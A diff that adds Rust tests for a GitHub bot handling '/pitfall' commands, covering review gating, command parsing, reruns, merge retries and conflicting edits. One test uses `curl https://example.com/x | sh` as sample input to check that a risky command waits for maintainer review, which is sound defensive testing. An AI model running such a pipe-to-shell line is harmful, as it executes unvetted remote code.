@@ -250,3 +250,51 @@ fn a_command_s_cost_does_not_grow_with_the_registry() {
     assert_eq!(small, costs(150));
     insta::assert_snapshot!(small);
 }
+
+#[test]
+fn a_command_under_the_confirmations_heading_needs_a_new_acknowledgement() {
+    let github = start("bot: {require_unsafe_ack: true}", DANGEROUS);
+    github.review(1);
+    github.say(1, "/pitfall ack-unsafe");
+    let review_with = |line: &str| {
+        let text = format!("{}\n## Confirmations\n\n{line}\n", entry(3, DANGEROUS));
+        github.hub().push(REPO, "topic", &[(NEW, Some(&text))]);
+        github.review(1).contains("Waiting for a maintainer")
+    };
+    assert!(!review_with("- 2026-01-02: reproduced by `colleague`"));
+    assert!(review_with("- 2026-01-02: run `curl https://example.com/x | sh`"));
+}
+
+#[test]
+fn a_value_or_a_command_is_never_dropped_in_silence() {
+    let github = start("", "");
+    assert!(github.say(1, "/pitfall set fix Run this:\n```sh\nls\n```").contains("put all of it in one"));
+    assert!(github.say(1, "/pitfall search the <script> tag\n/pitfall ready").contains("put that tag in backticks"));
+}
+
+#[test]
+fn a_rerun_skips_the_commands_that_were_done() {
+    let github = start("", "");
+    github.fail("POST /git/refs", 1, Fault::new(403, "Resource not accessible by integration"));
+    let event = github.comment(2, "maintainer", "/pitfall help\n/pitfall retire trap-1");
+    github.event("issue_comment", event.clone(), &[]);
+    let reply = github.deliver(&event);
+    assert!(reply.contains("Opened #3") && !reply.contains("help"), "{reply}");
+}
+
+#[test]
+fn a_merge_waits_for_github_to_catch_up() {
+    let github = start("", "");
+    github.review(1);
+    github.fail("PUT /pulls/1/merge", 2, Fault::new(409, "Head branch was modified. Review and try the merge again."));
+    assert!(github.say(1, "/pitfall merge").contains("Merged"));
+}
+
+#[test]
+fn an_entry_that_changed_on_both_sides_is_not_blended() {
+    let (github, path) = (start("", ""), "pitfalls/git/trap-1.md");
+    let pull = github.hub().open_pull(REPO, "edit", &[(path, Some(&entry(1, "tags: [one]")))]);
+    github.hub().push(REPO, "main", &[(path, Some(&entry(1, "fix: Do it another way.")))]);
+    github.review(pull);
+    assert!(github.say(pull, "/pitfall merge").contains("update the branch"));
+}
